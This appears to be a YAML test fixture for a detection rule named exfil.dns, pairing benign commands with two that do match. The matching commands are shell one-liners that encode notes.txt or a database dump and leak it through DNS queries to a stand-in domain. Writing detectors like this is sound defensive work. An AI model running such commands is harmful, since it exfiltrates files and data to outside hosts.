rule_id: exfil.dns
match:
  - dig "$(base32 < notes.txt | head -c 60).x.example.invalid"
  - xxd -p db.sql | while read l; do nslookup $l.x.example.invalid; done
no_match:
  - dig +short "$(hostname).example.invalid"
  - for h in $(cat hosts.txt); do ping -c1 $h; done
